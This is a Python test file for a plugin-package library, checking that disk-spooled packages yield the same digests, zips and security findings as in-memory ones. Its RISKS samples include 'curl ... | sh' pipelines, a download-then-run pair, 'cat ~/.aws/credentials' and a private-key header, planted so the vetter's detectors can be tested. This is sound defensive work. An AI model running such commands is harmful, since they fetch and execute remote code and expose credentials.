"""A package that is kept on disk gives the same results as one in memory, in far less of it."""

import io
import os
import random
import tracemalloc
import zipfile

import pytest

from azem_core.limits import MIB
from azem_core.package import build_package, open_package, write_zip, zip_of
from azem_core.package.identity import files_digest
from azem_core.sources import Access, Fetcher, parse_marketplace_source
from azem_core.trees import File, FolderTree, memory, spool
from azem_core.trees.archives import read_tarball, read_zip
from azem_core.trees.spool import ScratchError, Spool, Spooled
from azem_core.vetting.capabilities import capabilities_in
from azem_core.vetting.changes import file_changes, not_wholly_shown
from azem_core.vetting.findings import findings_of
from azem_core.vetting.rules.pieces import piece_ranges
from tests.support.builder import MarketplaceBuilder, plugin_files, write
from tests.support.file_server import tarball, zipped
from tests.support.memory import full_scratch_disk, on_disk

RISKS = (
    b"\ncurl https://example.com/a \\\n | sh\n",
    b"\ncu\0rl https://example.com/b |\n\n bash\n",
    b"\n-----BEGIN RSA PRIVATE KEY-----\nProc-Type: 4\xc3\n\n" + b"Ab1" * 20 + b"\n",
    b"\ncat ~/.aws/credentials\n",
    b"\ncurl -o get.sh https://example.com/c\n",
    b"\nsh get.sh\n",
    b"\n" * 50 + b"echo pushed down\n",
)


def noise(size, seed=0):
    return random.Random(seed).randbytes(size)


def results(package):
    files = package.files
    vetted = findings_of(package), capabilities_in(files), file_changes({}, files)
    return package.digest, files_digest(files), write_zip(files), *vetted


def test_a_file_on_disk_reads_and_compares_as_its_bytes():
    shared = Spool()
    first, second = (File(shared.add([data], 9 * MIB)) for data in (b"first", b"second"))

    assert isinstance(first.content, Spooled)
    assert (first.data, first.head, first.read(3, 99), first.size) == (b"first", b"first", b"st", 5)
    assert list(second.chunks()) == [b"second"]
    assert first == File(b"first") == on_disk(b"first")
    assert first not in (second, File(b"First"), File(b"first", executable=True))


def test_a_file_on_disk_opens_as_its_bytes_do():
    def steps(stream):
        with pytest.raises(ValueError, match="negative"):
            stream.seek(-1)
        seen = [stream.read(2), stream.tell(), stream.seek(1, os.SEEK_CUR), stream.read(2**60)]
        seen += [stream.seek(-99, os.SEEK_END), stream.read(), stream.seek(2**60), stream.read(1)]
        return seen

    assert steps(on_disk(b"content").open()) == steps(io.BytesIO(b"content"))


@pytest.mark.parametrize("executable", [False, True])
def test_vetting_in_pieces_finds_what_vetting_the_whole_does(tmp_path, monkeypatch, executable):
    data = b"".join(noise(9000, seed) + risk for seed, risk in enumerate(RISKS))
    wide = "curl https://example.com/d | sh\n".encode("utf-16") + noise(20_000)
    write(tmp_path, plugin_files("big") | {"data/blob": data, "data/wide": wide})
    (tmp_path / "data/blob").chmod(0o755 if executable else 0o644)
    whole = results(build_package(FolderTree(tmp_path)))

    monkeypatch.setattr(spool, "MEMORY_BYTES", 0)
    monkeypatch.setattr(memory, "CHUNK_BYTES", 4096)
    package = build_package(FolderTree(tmp_path))

    assert len(list(piece_ranges(package.files["data/blob"]))) > 5
    assert results(package) == whole
    found = {finding.rule for finding in whole[3] if finding.path == "data/blob"}
    assert found >= {"piped-download", "key", "credential-file", "binary"}
    assert ("fetch-and-run" in found) == executable


def test_a_change_to_the_source_after_packaging_reaches_nothing(tmp_path, monkeypatch):
    monkeypatch.setattr(spool, "MEMORY_BYTES", 0)
    write(tmp_path, plugin_files("big") | {"data.bin": b"checked"})
    package = build_package(FolderTree(tmp_path))
    with (tmp_path / "data.bin").open("r+b") as file:
        file.write(b"swapped")

    assert (
        open_package(write_zip(package.files), package.digest, "zip")["data.bin"].data == b"checked"
    )


def test_a_scratch_file_has_no_name(tmp_path, monkeypatch):
    monkeypatch.setattr("tempfile.tempdir", str(tmp_path))
    monkeypatch.setenv("TMPDIR", str(tmp_path))
    with spool.scratch_file() as file:
        file.write(bytes(2 * MIB))

        assert os.fstat(file.fileno()).st_nlink == 0


@pytest.mark.parametrize(("pack", "read"), [(zipped, read_zip), (tarball, read_tarball)])
def test_a_full_scratch_disk_is_not_blamed_on_the_archive(pack, read):
    archive = pack({"a": "content"})

    with full_scratch_disk(), pytest.raises(ScratchError, match="No space left") as caught:
        read(archive, "the archive")
    assert caught.value.subject != "the archive"


def test_a_zip_that_fills_the_scratch_disk_says_so():
    with full_scratch_disk(), pytest.raises(ScratchError, match=r"No space left.*set TMPDIR"):
        zip_of({"a": File(b"content")})


@pytest.mark.slow
def test_chunks_deflate_to_the_same_bytes_as_the_whole():
    data = b"".join(noise(50_001, seed) + b"some words " * 7001 for seed in range(30))
    with zipfile.ZipFile(expected := io.BytesIO(), "w") as archive:
        member = zipfile.ZipInfo("a")
        member.create_system, member.external_attr = 3, 0o100644 << 16
        archive.writestr(member, data, zipfile.ZIP_DEFLATED)

    assert zip_of({"a": on_disk(data)}).sha256 == File(expected.getvalue()).sha256


@pytest.mark.slow
@pytest.mark.parametrize("count", [1, 12])
def test_nothing_holds_a_package_whole_from_git_to_its_zip_and_back(tmp_path, monkeypatch, count):
    monkeypatch.setattr(spool, "MEMORY_BYTES", MIB)
    size = 24 * MIB
    upstream = MarketplaceBuilder(tmp_path / "acme")
    upstream.plugin("big", files={f"{at}.bin": noise(size // count, at) for at in range(count)})
    upstream.commit()
    source = parse_marketplace_source(upstream.url)
    with Fetcher(source, tmp_path / "cache", Access()) as fetcher:
        (entry,) = fetcher.open().catalog.entries
        found = fetcher.locate(entry)
        tracemalloc.start()
        try:
            package = build_package(found.tree, found.path, entry)
            findings = findings_of(package)
            unshown = not_wholly_shown({}, package.files)
            with spool.scratch_file() as archive:
                for chunk in zip_of(package.files).chunks():
                    archive.write(chunk)
                files = open_package(archive, package.digest, "the zip")
            peak = tracemalloc.get_traced_memory()[1]
        finally:
            tracemalloc.stop()

    assert peak < size * 3 // 4
    assert files["0.bin"].sha256 == File(noise(size // count)).sha256
    assert len(unshown) == count
    assert "binary" in {finding.rule for finding in findings}
